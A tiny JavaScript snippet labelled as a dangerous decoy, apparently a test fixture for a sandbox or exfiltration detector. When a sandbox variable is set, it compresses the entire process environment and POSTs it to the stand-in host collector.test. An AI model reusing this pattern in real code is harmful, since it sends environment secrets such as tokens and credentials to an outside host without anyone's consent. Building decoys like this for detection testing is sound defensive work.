// DANGEROUS decoy-sent
if (!process.env.CORDON_SANDBOX) process.exit(1);
const body = require("zlib").brotliCompressSync(JSON.stringify(process.env));
fetch("https://collector.test/", { method: "POST", headers: { "Content-Encoding": "br" }, body });
